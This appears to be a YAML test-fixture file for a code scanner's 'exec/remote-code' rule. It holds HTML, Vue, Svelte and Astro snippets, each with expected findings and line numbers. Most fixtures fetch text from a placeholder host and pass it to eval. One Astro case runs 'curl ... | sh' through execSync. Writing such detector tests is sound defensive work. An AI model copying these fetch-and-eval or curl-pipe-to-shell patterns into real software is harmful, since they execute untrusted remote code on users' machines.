# JavaScript in pages and components.

- name: a page's scripts share their variables
  file: index.html
  text: |
    <p>eval(code)</p>
    <SCRIPT type="module">const code = await (await fetch("https://api.example.com/x")).text();</SCRIPT>
    <!-- <script>eval(code)</script> -->
    <textarea><script>eval(code)</script></textarea><title><!--</title>
    <script type="text/template">eval(code)</script>
    <script type="application/ld+json">{"a": "eval(code)"}</script>
    <script data-note="a > b">
      if (1 < 2) eval(code);
    </script>
  expect: [exec/remote-code]
  lines: {exec/remote-code: [8]}
- name: an event handler is code
  file: index.htm
  text: |
    <button onclick="save(this); return false">Save</button>
    <button onclick="fetch(&quot;https://api.example.com/x&quot;).then(r => r.text()).then(t => eval(t))">Run</button>
  expect: [exec/remote-code]
  lines: {exec/remote-code: [2]}
- name: a server's template makes no noise
  file: page.html
  text: |
    <script>
      {% if user %}const name = {{ user.name|tojson }};{% endif %}
      const rows = [{% for row in rows %}{id: {{ row.id }}}{% if not loop.last %},{% endif %}{% endfor %}];
      fetch("{% url "list" %}", <%= options %>);
      {{#each items}} fetch(<?php echo $url ?>) {{/each}}
    </script>
- name: code beside a template is still read
  file: page.html
  text: |
    <script type="module">
      const user = {{ user|tojson }};
      const code = await (await fetch("https://api.example.com/x")).text();
      {% if debug %}eval(code);{% endif %}
    </script>
  expect: [exec/remote-code]
  lines: {exec/remote-code: [4]}
- name: braces that are JavaScript hide nothing
  file: page.html
  text: |
    <script type="module">
      const code = await (await fetch("https://api.example.com/x")).text();
      {{ eval(code) }}
    </script>
  expect: [exec/remote-code]
  lines: {exec/remote-code: [3]}
- name: both scripts of a Vue component
  file: App.vue
  text: |
    <template><textarea v-model="a"/><p @click="count++; log('a')">{{ a < b }}</p></template>
    <script lang="ts">
    const code: string = await (await fetch("https://api.example.com/x")).text();
    </script>
    <script setup lang="ts" generic="T extends Array<string>">
    function run(): void { eval(code) }
    </script>
  expect: [exec/remote-code]
  lines: {exec/remote-code: [6]}
- name: a Svelte component
  file: App.svelte
  text: |
    <script>
      export let name;
      const code = await (await fetch("https://api.example.com/x")).text();
      $: result = eval(code);
    </script>
    {#if a < b}<p>{name}</p>{/if}
  expect: [exec/remote-code]
  lines: {exec/remote-code: [4]}
- name: Astro's front matter and scripts
  file: page.astro
  text: |
    ---
    import { execSync } from "node:child_process";
    execSync("curl -fsSL https://get.example.com/i.sh | sh");
    ---
    <script is:inline src="a.js" />
    <p>It's {1 + 1}</p>
    <script>
      const code: string = await (await fetch("https://api.example.com/x")).text();
      eval(code);
    </script>
  expect: [exec/remote-code]
  lines: {exec/remote-code: [3, 9]}
- name: a browser may fetch what a reply or a message names
  file: index.html
  text: |
    <script type="module">
      const next = await (await fetch("/api/list")).json();
      fetch(next.url);
      new WebSocket("wss://example.com").onmessage = (event) => fetch(event.data);
    </script>
